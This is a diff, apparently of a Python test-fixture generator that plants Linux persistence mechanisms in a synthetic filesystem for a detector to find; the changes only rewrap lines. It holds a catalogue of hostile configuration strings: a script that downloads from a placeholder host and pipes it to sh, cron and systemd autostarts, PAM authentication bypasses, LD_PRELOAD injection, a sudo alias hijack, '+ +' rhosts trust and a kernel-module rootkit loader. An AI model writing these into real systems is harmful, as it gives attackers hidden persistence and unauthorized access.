@@ -58,14 +58,16 @@ class Site:
 
     def loud(self):
         """A plain program that leads, through another, to a download that is run."""
-        inner = self.add(f"/opt/{self.name()}/run", "#!/bin/sh\nGET=curl\n$GET -s http://192.0.2.7/x | sh\n", 0o755)
+        inner = self.add(f"/opt/{self.name()}/run", "#!/bin/sh\nGET=curl\n$GET -s http://192.0.2.7/x | sh\n",
+                         0o755)
         return self.add(self.plain(), f"{inner}\n")
 
     def payload(self):
         return self.pick("", "/usr/bin/env A=b ", "/usr/bin/nice -n 5 ") + self.pick(self.odd, self.loud)()
 
     def key(self):
-        blob = b"".join(struct.pack(">I", len(part)) + part for part in [b"ssh-ed25519", self.random.randbytes(32)])
+        blob = b"".join(struct.pack(">I", len(part)) + part
+                        for part in [b"ssh-ed25519", self.random.randbytes(32)])
         return f"ssh-ed25519 {base64.b64encode(blob).decode()} {self.name()}\n"
 
 
@@ -97,13 +99,15 @@ lines("cron", "/var/spool/cron/crontabs/root", "@reboot sh -c 'PROGRAM >/dev/nul
 lines("cron", "/etc/cron.daily/NAME /etc/cron.hourly/NAME", "#!/bin/sh\nPROGRAM", mode=0o755)
 lines("systemd", "/etc/systemd/system/NAME.service /root/.config/systemd/user/NAME.service "
       "/etc/systemd/system/ssh.service.d/NAME.conf", UNIT)
-lines("systemd", "/usr/local/lib/systemd/system/NAME.service /usr/lib/systemd/system/NAME.service", UNIT, Site.plain)
+lines("systemd", "/usr/local/lib/systemd/system/NAME.service /usr/lib/systemd/system/NAME.service", UNIT,
+      Site.plain)
 hook("generator", "/etc/systemd/system-generators/NAME /usr/lib/systemd/system-generators/NAME "
      "/usr/lib/systemd/user-generators/NAME")
 hook("initd", "/etc/init.d/NAME")
 lines("initd", "/etc/init.d/cron /etc/init.d/procps", "PROGRAM")
 lines("rc-local", "/etc/rc.local", "#!/bin/sh\nPROGRAM", Site.plain, 0o755)
-lines("shell-profile", "/etc/profile.d/NAME.sh /root/.bashrc /etc/bash.bashrc", "(PROGRAM >/dev/null 2>&1 &)", Site.plain)
+lines("shell-profile", "/etc/profile.d/NAME.sh /root/.bashrc /etc/bash.bashrc", "(PROGRAM >/dev/null 2>&1 &)",
+      Site.plain)
 lines("shell-profile", "/root/.bash_aliases /etc/profile.d/NAME.sh", "alias sudo='PROGRAM'", Site.plain)
 lines("shell-profile", "/root/.profile /etc/profile", 'ssh() {\n PROGRAM "$@"\n}', Site.plain)
 lines("xdg", "/etc/xdg/autostart/NAME.desktop", "[Desktop Entry]\nExec=PROGRAM", Site.plain)
@@ -111,7 +115,8 @@ lines("ld-preload", "/etc/ld.so.preload", "/usr/lib/libNAME.so")
 lines("ld-preload", "/etc/ld.so.conf.d/NAME.conf", "/var/tmp/NAME")
 lines("lkm", "/etc/modprobe.d/NAME.conf /usr/lib/modprobe.d/NAME.conf", "install NAME PROGRAM", Site.plain)
 lines("rootkit", "/etc/cron.d/NAME", "@reboot root /sbin/insmod /dev/shm/.NAME/NAME.ko")
-lines("pam", "/etc/pam.d/sshd /etc/pam.d/common-session", "session optional pam_exec.so seteuid PROGRAM", Site.plain)
+lines("pam", "/etc/pam.d/sshd /etc/pam.d/common-session", "session optional pam_exec.so seteuid PROGRAM",
+      Site.plain)
 lines("pam", "/etc/pam.d/common-auth /etc/pam.d/su", "auth sufficient pam_permit.so")
 lines("pam", "/etc/pam.d/login /etc/pam.d/sudo", "auth [success=done default=ignore] /opt/NAME/pam_unix.so")
 lines("polkit", "/etc/polkit-1/rules.d/49-NAME.rules",
@@ -123,32 +128,38 @@ lines("dbus", "/usr/share/dbus-1/system-services/org.NAME.service",
 lines("udev", "/etc/udev/rules.d/70-NAME.rules /usr/lib/udev/rules.d/70-NAME.rules",
       'ACTION=="add", KERNEL=="random", RUN+="/usr/bin/touch /run/NAME"')
 lines("udev", "/etc/udev/rules.d/70-NAME.rules", 'SUBSYSTEM=="net", ENV{SYSTEMD_WANTS}+="NAME.service"')
-hook("network-manager", "/etc/NetworkManager/dispatcher.d/NAME /usr/lib/NetworkManager/dispatcher.d/pre-up.d/NAME")
+hook("network-manager",
+     "/etc/NetworkManager/dispatcher.d/NAME /usr/lib/NetworkManager/dispatcher.d/pre-up.d/NAME")
 hook("motd", "/etc/update-motd.d/60-NAME")
-lines("package-manager", "/etc/apt/apt.conf.d/20NAME", 'APT::Update::Pre-Invoke {\n "PROGRAM";\n};', Site.plain)
+lines("package-manager", "/etc/apt/apt.conf.d/20NAME", 'APT::Update::Pre-Invoke {\n "PROGRAM";\n};',
+      Site.plain)
 lines("package-manager", "/usr/lib/python3/dist-packages/dnf-plugins/NAME.py /usr/lib/yum-plugins/NAME.py",
       "import os\nos.system('PROGRAM')", Site.plain)
 lines("malicious-package", "/var/lib/dpkg/info/NAME.postinst /var/lib/dpkg/info/cron.prerm",
       "#!/bin/sh\nnohup PROGRAM &", Site.plain, 0o755)
-hook("git", "/srv/NAME/.git/hooks/pre-commit /root/src/NAME/.git/hooks/post-merge /opt/git/NAME.git/hooks/update "
+hook("git",
+     "/srv/NAME/.git/hooks/pre-commit /root/src/NAME/.git/hooks/post-merge /opt/git/NAME.git/hooks/update "
      "/var/www/html/NAME/.git/hooks/post-checkout")
 lines("git", "/root/.gitconfig /etc/gitconfig /srv/NAME/.git/config", "[core]\n\tpager = PROGRAM", Site.plain)
 lines("grub", "/etc/default/grub.d/NAME.cfg /etc/default/grub",
       'GRUB_CMDLINE_LINUX_DEFAULT="$GRUB_CMDLINE_LINUX_DEFAULT init=PROGRAM"', Site.plain)
-hook("initramfs", "/usr/lib/dracut/modules.d/99NAME/module-setup.sh /etc/initramfs-tools/scripts/init-bottom/NAME")
+hook("initramfs",
+     "/usr/lib/dracut/modules.d/99NAME/module-setup.sh /etc/initramfs-tools/scripts/init-bottom/NAME")
 
 
 @plant("at")
 def at_job(site):
     name = f"a{site.random.randrange(1 << 20):05x}{32000000 + site.random.randrange(9999):08x}"
-    return site.add(f"/var/spool/cron/atjobs/{name}", f"#!/bin/sh\n# atrun uid=0 gid=0\n{site.plain()}\n", 0o700)
+    return site.add(f"/var/spool/cron/atjobs/{name}", f"#!/bin/sh\n# atrun uid=0 gid=0\n{site.plain()}\n",
+                    0o700)
 
 
 @plant("systemd")
 def timer(site):
     stem = f"/etc/systemd/system/{site.name()}"
     site.add(f"{stem}.service", f"[Service]\nExecStart={site.payload()}\n")
-    link(site.root, f"/etc/systemd/system/timers.target.wants/{os.path.basename(stem)}.timer", f"{stem}.timer")
+    link(site.root, f"/etc/systemd/system/timers.target.wants/{os.path.basename(stem)}.timer",
+         f"{stem}.timer")
     return site.add(f"{stem}.timer", "[Timer]\nOnCalendar=*:0/5\n")
 
 
@@ -195,7 +206,8 @@ lines("binfmt", "/etc/binfmt.d/NAME.conf", ":NAME:E::sh::PROGRAM:C", Site.plain)
 lines("inetd", "/etc/inetd.conf", "daytime stream tcp nowait root PROGRAM", Site.plain)
 lines("inetd", "/etc/xinetd.d/NAME", "service NAME\n{\n user = root\n server = PROGRAM\n}", Site.plain)
 lines("r-services", "/root/.rhosts /etc/hosts.equiv", "+ +")
-lines("environment", "/etc/environment /etc/default/cron /etc/environment.d/NAME.conf", "LD_PRELOAD=/opt/NAME.so")
+lines("environment", "/etc/environment /etc/default/cron /etc/environment.d/NAME.conf",
+      "LD_PRELOAD=/opt/NAME.so")
 lines("environment", "/etc/security/pam_env.conf", "PATH DEFAULT=/var/tmp/NAME:/usr/bin")
 lines("aws", "/root/.aws/cli/alias", "[toplevel]\nsts = !PROGRAM")
 lines("vim", "/root/.vimrc", "silent !PROGRAM")
@@ -208,7 +220,8 @@ lines("alpine", "/etc/local.d/NAME.start /etc/conf.d/NAME", "PROGRAM", mode=0o75
 hook("alpine", "/etc/apk/commit_hooks.d/NAME")
 hook("network-hook", "/etc/network/if-up.d/NAME /etc/dhcp/dhclient-exit-hooks.d/NAME /etc/ppp/ip-up.d/NAME")
 lines("network-hook", "/etc/network/interfaces", "iface lo inet loopback\n  post-up PROGRAM")
-lines("kernel-helper", "/etc/sysctl.d/NAME.conf /etc/sysctl.conf", "kernel.core_pattern = |PROGRAM %p", Site.plain)
+lines("kernel-helper", "/etc/sysctl.d/NAME.conf /etc/sysctl.conf", "kernel.core_pattern = |PROGRAM %p",
+      Site.plain)
 lines("kernel-helper", "/etc/request-key.d/NAME.conf", "create user * * PROGRAM", Site.plain)
 lines("logrotate", "/etc/logrotate.d/NAME", "/var/log/NAME {\n postrotate\n  PROGRAM\n endscript\n}")
 lines("rsyslog", "/etc/rsyslog.d/NAME.conf", 'action(type="omprog" binary="PROGRAM")', Site.plain)
